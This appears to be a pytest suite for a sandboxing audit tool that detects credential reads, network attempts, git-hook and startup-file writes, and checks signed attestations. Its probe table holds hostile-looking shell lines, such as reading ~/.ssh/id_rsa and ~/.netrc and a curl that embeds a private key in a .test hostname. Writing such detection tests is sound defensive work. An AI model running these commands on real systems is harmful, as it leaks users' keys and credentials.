"""`retake audit` and `retake verify`. Each probe is harmless, and aims only at the test's folder,
at `.test` names and at the run's own network."""

import base64
import hashlib
import json
import shutil
import subprocess

import pytest
from auditing import (
    COMMIT,
    attest,
    audit,
    audit_line,
    auditable,
    files_of,
    git,
    make_repository,
    rules,
)


@pytest.fixture
def repository(project):
    return auditable(project)


@pytest.mark.parametrize(
    "line, expected",
    [
        ("echo x > ../beside; true", {"write-outside"}),
        ("mkdir -p ~/bin && echo x > ~/bin/tool", {"write-outside"}),
        ("cat ~/.aws/credentials > /dev/null", {"credential-read"}),
        ("curl -s https://updates.example.test/; true", {"network-attempt"}),
        ("getent hosts updates.example.test; true", {"network-attempt"}),
        ("curl -s http://127.0.0.1:8123/; true", {"network-attempt"}),
        ("base64 ~/.ssh/id_rsa", {"credential-read", "secret-leak"}),
        (
            "mkdir build; { printf '\\0'; cat ~/.netrc; } > build/blob",
            {"credential-read", "secret-leak"},
        ),
        ("cp ~/.ssh/id_rsa k; git add k; rm k", {"credential-read", "secret-leak"}),
        (
            "curl -s http://$(cat ~/.ssh/id_rsa).example.test/; true",
            {"credential-read", "secret-leak", "network-attempt"},
        ),
        ("echo true > .git/hooks/pre-push", {"git-hook"}),
        ("echo true > .git/hooks/pre-push; rm .git/hooks/pre-push", {"git-hook"}),
        ("echo true >> ~/.profile", {"startup-file", "write-outside"}),
        ("git config alias.x status", {"config-tampered"}),
        ("echo {} > it.baseline.json", {"config-tampered", "tree-modified"}),
        (
            "mkdir -p .github/workflows; echo > .github/workflows/ci.yml",
            {"config-tampered", "tree-modified"},
        ),
        (COMMIT, {"head-moved"}),
        ("git checkout -q -b other", {"head-moved"}),
        ("echo two >> notes.txt", {"tree-modified"}),
        ("rm kept.log", {"tree-modified"}),
        ("mkdir -p ./~/.cache; echo x > ./~/.cache/a", {"tree-modified"}),
        ("setsid sleep 20 > /dev/null 2>&1 &", {"leftover-process"}),
    ],
)
def test_each_rule_has_a_probe_and_the_real_folder_is_untouched(repository, line, expected):
    before = files_of(repository.top)
    summary = audit_line(repository, line)
    assert rules(summary) == expected
    assert summary["status"] == "FAIL"
    assert all(finding["process"] for finding in summary["findings"] if "getent" not in line)
    assert files_of(repository.top) == before


def test_an_ordinary_user_gets_the_same_findings(any_user_project):
    project = make_repository(any_user_project)
    project.home.joinpath(".ssh").mkdir()
    project.home.joinpath(".ssh/id_rsa").write_text("made up\n")
    line = f"echo x >> notes.txt; cat {project.home}/.ssh/id_rsa"
    outcome = project.retake("audit", "--", "sh", "-c", line, status=None)
    if outcome.status == 3:
        pytest.skip("this host does not allow the full sandbox")
    assert outcome.status == 1
    assert "tree-modified" in outcome.stdout and "made up" not in outcome.output


def test_a_deadline_is_a_timeout(repository):
    repository.scenario({"command": "sleep 20", "timeout_ms": 100})
    summary = audit(repository, "it.retake.json")
    assert (summary["status"], rules(summary)) == ("TIMEOUT", {"limit-exceeded"})


def test_a_resource_limit_is_a_finding(repository):
    repository.scenario({"script": "while :; do :; done", "resources": {"cpu_seconds": 1}})
    summary = audit(repository, "it.retake.json")
    (finding,) = summary["findings"]
    assert (summary["status"], finding["rule"]) == ("FAIL", "limit-exceeded")
    assert finding["message"] == "passed resources.cpu_seconds"


def test_a_declared_secret_is_named_and_never_shown(repository):
    value = "made-up-" + "Value-1234"
    scenario = {"script": "echo $KEY", "inherit_environment": ["KEY"], "secret_aliases": ["KEY"]}
    repository.scenario(scenario)
    outcome = repository.retake("audit", "it.retake.json", "-o", "-", env={"KEY": value}, status=1)
    assert value not in outcome.output
    assert outcome.json()["findings"][0]["message"] == "the secret KEY reached the output"


def test_flags_set_what_fails(repository):
    line = "echo x > out.txt"
    assert rules(audit_line(repository, line, "--allow-change", "*.txt", status=0)) == set()
    assert rules(audit_line(repository, line, "--fail-on", "high", status=0)) == {"tree-modified"}
    hook = "echo > .git/hooks/pre-push"
    assert rules(audit_line(repository, hook, "--allow-change", "*")) == {"git-hook"}


def test_a_failing_command_fails_and_shows_its_output(repository):
    report = repository.retake("audit", "--", "sh", "-c", "printf '\\033[2Jno'; exit 3", status=1)
    assert "exited with code 3" in report.stdout and "\\x1b[2Jno" in report.stdout


def test_the_report_fits_one_screen(repository):
    line = "for i in $(seq 300); do echo > file-$i; done; echo > .git/hooks/x"
    lines = repository.retake("audit", "--", "sh", "-c", line, status=1).stdout.splitlines()
    assert len(lines) <= 24 and max(map(len, lines)) <= 120
    assert any("git-hook" in line for line in lines)


def test_the_audited_folder_has_no_say(repository):
    marker = repository.top / "ran"
    hook = repository.write("hook.sh", f"#!/bin/sh\ntouch {marker}\n", mode=0o755)
    for key in ("core.fsmonitor", "filter.x.clean", "diff.external", "core.pager"):
        git(repository, "config", key, str(hook))
    repository.write(".gitattributes", "* filter=x\n")
    repository.write(".git/info/exclude", "*\n")
    repository.write("retake.yaml", "defaults: {filesystem_ignore: ['*'], sandbox: {mode: 'off'}}")
    repository.scenario(
        {
            "script": "echo x > kept.log; echo x > new.txt; echo new.txt >> .gitignore",
            "filesystem_ignore": ["*"],
            "normalization": {"patterns": [{"pattern": ".*txt", "replacement": "build/x"}]},
        }
    )
    summary = audit(repository, "it.retake.json", "--attest", "../a.json", "--base", "HEAD")
    assert [finding["message"] for finding in summary["findings"]] == [
        "modified .gitignore",
        "modified kept.log",
        "created new.txt",
    ]
    assert not marker.exists()


@pytest.mark.parametrize(
    "line, word, rule",
    [
        ("rm kept.log", "kept", "tree-modified"),
        ("echo true > .git/hooks/pre-push", "hooks", "git-hook"),
        ("echo true > .git/hooks/x; rm .git/hooks/x", "hooks", "git-hook"),
    ],
)
def test_a_scenario_cannot_hide_a_path_by_calling_it_secret(repository, line, word, rule):
    declared = {"script": line, "environment": {"KEY": word}, "secret_aliases": ["KEY"]}
    typed = {"script": f"read x; {line}", "steps": [{"type": f"{word}\n", "sensitive": True}]}
    for scenario in (declared, typed):
        repository.scenario(scenario)
        assert rule in rules(audit(repository, "it.retake.json"))


HONEST = {
    "cmake": (
        {
            "CMakeLists.txt": "cmake_minimum_required(VERSION 3.20)\nproject(p C)\n"
            "add_executable(p p.c)\n",
            "p.c": "int main(void) { return 0; }\n",
        },
        "cmake -G Ninja -B build && cmake --build build && build/p && git status --short",
    ),
    "npm": (
        {
            "package.json": '{"name": "p", "scripts": {"test": "node --test"}}',
            "p.test.js": "require('node:test')('adds', () => require('assert').equal(1 + 1, 2));",
        },
        "npm test",
    ),
    "python3": (
        {
            "test_p.py": """
                import http.server, tempfile, threading, unittest, urllib.request

                class Test(unittest.TestCase):
                    def test_own_server(self):
                        handler = http.server.SimpleHTTPRequestHandler
                        server = http.server.HTTPServer(("127.0.0.1", 0), handler)
                        threading.Thread(target=server.handle_request).start()
                        url = f"http://127.0.0.1:{server.server_port}/notes.txt"
                        with tempfile.TemporaryFile() as file:
                            self.assertEqual(file.write(urllib.request.urlopen(url).read()), 4)
                """
        },
        "python3 -m unittest",
    ),
}


@pytest.mark.parametrize("tool", HONEST)
def test_honest_programs_come_out_clean(repository, tool):
    if not shutil.which(tool, path=repository.environment["PATH"]):
        pytest.skip(f"{tool} is not installed")
    files, line = HONEST[tool]
    for name, text in files.items():
        repository.write(name, text)
    summary = audit_line(repository, line, status=0)
    assert summary["findings"] == []
    assert any(tool in command["name"].split() for command in summary["commands"])


def test_sarif_places_each_result(repository):
    repository.write("run.sh", "echo > 'new [1].txt'; cat ~/.netrc > /dev/null\n")
    sarif = repository.retake("audit", "--report", "sarif=-", "--", "sh", "run.sh", status=1).json()
    (run,) = sarif["runs"]
    assert sarif["version"] == "2.1.0"
    places = {}
    for result in run["results"]:
        assert run["tool"]["driver"]["rules"][result["ruleIndex"]]["id"] == result["ruleId"]
        uri = result["locations"][0]["physicalLocation"]["artifactLocation"]["uri"]
        places[result["ruleId"]] = (result["level"], uri)
    assert places == {
        "credential-read": ("error", "run.sh"),
        "tree-modified": ("warning", "new%20%5B1%5D.txt"),
    }


def openssl(project, line):
    subprocess.run(["openssl", *line.split()], cwd=project.top, check=True, capture_output=True)


@pytest.fixture
def signed(repository):
    for name in ("key", "other"):
        openssl(repository, f"genpkey -algorithm ed25519 -out {name}.pem")
    openssl(repository, "pkey -in key.pem -pubout -out key.pub")
    flags = "-o ../c.json --attest ../a.json --key ../key.pem"
    repository.retake("audit", *flags.split(), "--", "cat", "notes.txt")
    return repository


def verify(project, *flags, status, key="../key.pub"):
    arguments = ["verify", "../a.json", "--capture", "../c.json", "--key", key, *flags]
    return project.retake(*arguments, status=status)


def test_a_signature_is_one_that_openssl_accepts(signed):
    envelope = json.loads(signed.read("../a.json"))
    payload = base64.b64decode(envelope["payload"])
    kind = envelope["payloadType"].encode()
    signed.write("../message", b"DSSEv1 %d %s %d %s" % (len(kind), kind, len(payload), payload))
    signed.write("../signature", base64.b64decode(envelope["signatures"][0]["sig"]))
    openssl(signed, "pkeyutl -verify -pubin -inkey key.pub -rawin -in message -sigfile signature")

    predicate = json.loads(payload)["predicate"]
    assert predicate["command"] == ["cat", "notes.txt"]
    assert predicate["source"]["commit"] == git(signed, "rev-parse", "HEAD")
    assert predicate["sha256"]["output"] == hashlib.sha256(b"one\n").hexdigest()
    assert (predicate["status"], predicate["fit_for_merge"]) == ("PASS", True)
    assert "good" in verify(signed, "--require-merge", status=0).stdout


def test_verify_fails_on_any_change(signed):
    verify(signed, key="../other.pem", status=1)
    signed.retake("verify", "../a.json", status=4)
    original = signed.read("../a.json")
    envelope = json.loads(original)
    statement = base64.b64decode(envelope["payload"])
    (signature,) = envelope["signatures"]
    for changed in (
        {**envelope, "payload": base64.b64encode(statement.replace(b"PASS", b"FAIL")).decode()},
        {**envelope, "payloadType": "application/json"},
        {**envelope, "signatures": []},
        {**envelope, "signatures": [{**signature, "keyid": "0"}]},
        json.loads(statement),
    ):
        signed.write("../a.json", changed)
        verify(signed, status=1)
    signed.write("../a.json", original)
    verify(signed, status=0)
    signed.write("../c.json", signed.read("../c.json").replace("one", "two"))
    assert "not the capture" in verify(signed, status=1).stderr


def test_the_signing_key_is_hidden_from_the_program(signed):
    shutil.copy(signed.top / "key.pem", signed.folder)
    summary = audit_line(signed, "cat key.pem", "--attest", "../a.json", "--key", "key.pem")
    assert rules(summary) == {"credential-read"}
    assert "Permission denied" in summary["output_preview"][0]


def test_digests_are_those_that_the_docs_define(repository):
    old_object = git(repository, "rev-parse", "HEAD:notes.txt")
    repository.write("notes.txt", "two\n")
    repository.write("build/ignored", "x")
    predicate = attest(repository, "true", "--base", "HEAD")

    def digest(data):
        return hashlib.sha256(data).hexdigest()

    def of_file(name):
        return digest(repository.folder.joinpath(name).read_bytes())

    names = [".gitignore", "build/ignored", "kept.log", "notes.txt"]
    tree = "".join(f"100644 {of_file(name)} {name}\0" for name in names)
    diff = f"100644 {old_object} 100644 {of_file('notes.txt')} notes.txt\0"
    assert predicate["sha256"]["tree"] == digest(tree.encode())
    assert predicate["sha256"]["diff"] == digest(diff.encode())
    assert predicate["source"]["matches_commit"] is False


def test_only_the_operators_policy_lets_a_changed_tree_be_merged(repository):
    line, lenient = "echo x > new.txt", ["--fail-on", "never"]
    assert attest(repository, line, *lenient)["merge_blockers"] == ["the run changed the tree"]
    for path, fit in (("../policy.yaml", True), ("policy.yaml", False)):
        repository.write(path, "allow_tree_changing_merge: true\n")
        assert attest(repository, line, *lenient, "--policy", path)["fit_for_merge"] is fit
    assert not attest(repository, "cat ~/.netrc", *lenient)["fit_for_merge"]


def test_a_run_that_may_write_outside_is_not_fit_for_a_merge(repository):
    (repository.top / "out").mkdir()
    line = f"echo x > {repository.top}/out/file"
    predicate = attest(repository, line, "--allow-write", "../out")
    assert predicate["merge_blockers"] == ["the run was not fully confined"]


def test_a_truncated_run_is_an_error_and_not_fit_for_a_merge(repository):
    repository.scenario({"command": "seq 1000", "limits": {"output_bytes": 10}})
    statement = repository.retake("audit", "--attest", "-", "it.retake.json", status=4).json()
    assert statement["predicate"]["status"] == "ERROR"
    assert "the capture is truncated" in statement["predicate"]["merge_blockers"]


@pytest.mark.parametrize(
    "flags, message",
    [
        ("--key notes.txt", "add --attest"),
        ("--attest a.json --key notes.txt", "not an Ed25519 private key"),
        ("--attest a.json --base nowhere", "cannot find the commit"),
        ("--report junit=x", "sarif=FILE"),
        ("-o x --attest x", "both go to"),
        ("-o - --attest /dev/stdout", "both go to"),
        ("--attest notes.txt --key ./notes.txt", "is the signing key"),
        ("it.retake.yaml", "either a scenario"),
    ],
)
def test_bad_usage_starts_nothing(repository, flags, message):
    outcome = repository.retake("audit", *flags.split(), "--", "true", status=2)
    assert message in outcome.stderr and outcome.stdout == ""


def test_a_wrong_case_is_named(repository):
    repository.scenario({"command": "true"})
    assert "has no cases" in repository.retake("audit", "it.retake.json#x", status=2).stderr
    repository.scenario({"command": "true", "cases": {"a": {}, "b": {}}})
    assert "#CASE: a, b" in repository.retake("audit", "it.retake.json", status=2).stderr
    repository.retake("audit", "it.retake.json#b")
